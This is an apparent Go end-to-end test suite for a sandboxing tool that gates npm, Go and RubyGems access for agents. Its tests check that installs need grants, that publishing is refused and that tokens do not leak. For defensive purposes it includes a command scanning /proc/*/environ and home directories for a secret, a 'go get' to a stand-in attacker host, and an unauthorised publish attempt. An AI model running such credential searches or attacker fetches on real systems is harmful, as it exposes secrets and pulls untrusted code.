package e2e

import (
	"archive/tar"
	"bytes"
	"compress/gzip"
	"errors"
	"fmt"
	"net/http"
	"os"
	"path/filepath"
	"testing"

	"forge/e2e/internal/gems"
)

func npmArchive(t *testing.T, manifest string) string {
	var packed bytes.Buffer
	zipped := gzip.NewWriter(&packed)
	archive := tar.NewWriter(zipped)
	must(t, archive.WriteHeader(&tar.Header{Name: "package/package.json", Mode: 0o644, Size: int64(len(manifest))}))
	_, err := archive.Write([]byte(manifest))
	must(t, errors.Join(err, archive.Close(), zipped.Close()))
	return packed.String()
}

// The public registry is the real one. The company's is the test's, and takes whatever is published to it.
func TestNPMInstallsAndCannotPublish(t *testing.T) {
	t.Parallel()
	u, company := common.inRepository(t).withSite()
	_, repositorys := u.withSite()
	archive := company.URL + "/npm/@corp/tool/-/tool-1.0.0.tgz"
	company.serves("GET /npm/@corp%2ftool", fmt.Sprintf(`{"name": "@corp/tool", "dist-tags": {"latest": "1.0.0"},
		"versions": {"1.0.0": {"name": "@corp/tool", "version": "1.0.0", "dist": {"tarball": %q}}}}`, archive))
	company.serves("GET /npm/@corp/tool/-/", npmArchive(t, `{"name": "@corp/tool", "version": "1.0.0"}`))
	company.serves("PUT /npm/", "{}")
	const token = "token-of-the-user"
	npmrc := filepath.Join(t.TempDir(), "npmrc")
	must(t, os.WriteFile(npmrc, fmt.Appendf(nil, "@corp:registry=%s/npm/\r\n//%s/npm/:_authToken=%s\r\n", company.URL, company.address, token), 0o600))
	u = u.with("npm_config_userconfig=" + npmrc).commits(map[string]string{
		"package.json": `{"name": "@corp/mine", "version": "1.0.0", "dependencies": {"left-pad": "1.3.0", "@corp/tool": "1.0.0"}}`,
		".npmrc":       "@other:registry=" + repositorys.URL + "\n", ".gitignore": "node_modules\n",
	})

	name := u.idle()
	u.inside(name, "npm install").exits(1, "`forge allow "+name+" npm`")
	u.forge("allow", name, "npm").exits(0)
	u.inside(name, `npm install; node -p 'require("left-pad")("x", 3, ".")'; rm -r node_modules ~/.npm; npm ci`).exits(0, "..x")
	lock := u.inside(name, "cat package-lock.json").exits(0, archive).stdout
	contains(t, lock, u.inside(name, "cd; npm config get registry").out()+"left-pad/-/left-pad-1.3.0.tgz")
	lacks(t, lock, ":743", token)
	contains(t, company.log(), "Bearer "+token)
	equal(t, "files with the token", u.typing(token).inside(name, "cat > /dev/shm/wanted; grep -rlaFf /dev/shm/wanted /proc/[0-9]*/environ /home /tmp || true").out(), "")
	u.inside(name, "npm view @other/thing --fetch-retries 0").exits(1, "ECONNREFUSED")
	equal(t, "what the repository's registry was asked", repositorys.log(), "")

	publish := fmt.Sprintf("npm publish --registry %s/npm/ --//%s/npm/:_authToken=agents", company.URL, company.address)
	u.inside(name, publish).exits(1, "403", "publishes nothing")
	lacks(t, company.log(), "PUT", "agents")
	u.inside(name, "git add .; git commit -qm Lock; gh pr create --title T --body B").exits(0)
	u.forge("review", "1").exits(0, "grants    npm", "npm left-pad@1.3.0", "npm @corp/tool@1.0.0")
	u.forge("allow", name, company.address).exits(0)
	u.inside(name, publish).exits(0)
	contains(t, company.log(), "PUT /npm/@corp%2fmine")
}

func TestGoDownloadsModulesAndChecksThem(t *testing.T) {
	t.Parallel()
	u := common.inRepository(t).with("GOPRIVATE=corp.example").commits(map[string]string{
		"go.mod": "module example.com/mine\n\ngo 1.24\n\nrequire github.com/hashicorp/yamux v0.1.2\n",
	})
	u.agent("go mod download").exits(1, "needs the grant go", "needed --allow go\n")
	u.agent("go mod download github.com/hashicorp/yamux; cat go.sum; ls $(go env GOMODCACHE)/cache/download/sumdb/*/lookup; ! go get corp.example/secret", "--allow", "packages", "--name", "gopher").
		exits(0, "github.com/hashicorp/yamux v0.1.2 h1:", "keeps corp.example/secret from every proxy")
	u.commits(map[string]string{"tools/go.sum": "rsc.io/quote v1.5.2/go.mod h1:unused=\n"}).
		agent("go list -m rsc.io/quote@v1.5.2; go get evil.invalid/loot/of/the/agent", "--allow", "go").
		exits(1, "rsc.io/quote v1.5.2", "go.sum has no module", "needed --allow read:evil.invalid\n")
	u.forge("logs", "gopher").exits(0, "package    go github.com/hashicorp/yamux@v0.1.2")
}

// withGems gives the user a mirror of RubyGems that has these gems, and wants the login ann:secret-of-ann.
// A Gemfile keeps its usual source.
func (u *user) withGems(all ...gems.Gem) (*user, *site) {
	u.Helper()
	u, mirror := u.withSite()
	source := http.StripPrefix("/gems", gems.Source(all...))
	mirror.routes.HandleFunc("/gems/", func(w http.ResponseWriter, r *http.Request) {
		if _, password, _ := r.BasicAuth(); password != "secret-of-ann" {
			w.WriteHeader(http.StatusUnauthorized)
			return
		}
		source.ServeHTTP(w, r)
	})
	return u.with("BUNDLE_MIRROR__ALL=https://ann:secret-of-ann@" + mirror.address + "/gems"), mirror
}

func TestBundlerAndGemInstallFromTheUsersMirror(t *testing.T) {
	t.Parallel()
	u, mirror := common.inRepository(t).withGems(
		gems.Gem{Name: "greet", Version: "1.0.0", Code: "puts 'hello from a gem'"}, gems.Gem{Name: "other", Version: "2.0.0"})
	u = u.with("FORGE_TOOLCHAIN=ruby", "FORGE_SETUP=none").commits(map[string]string{"Gemfile": "source 'https://rubygems.org'\ngem 'greet'\n"})
	name := u.idle()
	u.inside(name, "! bundle install --retry 0").exits(0)
	u.forge("logs", name).exits(0, "(forge allow "+name+" rubygems)")
	u.forge("allow", name, "rubygems").exits(0)
	u.inside(name, "bundle install && bundle exec ruby -rgreet -e '' && gem install other && cat Gemfile.lock").
		exits(0, "hello from a gem", "installed other-2.0.0", "remote: https://rubygems.org/")
	u.forge("logs", name).exits(0, "rubygems greet@1.0.0", "rubygems other@2.0.0")
	lacks(t, mirror.log(), "bundler/")
}
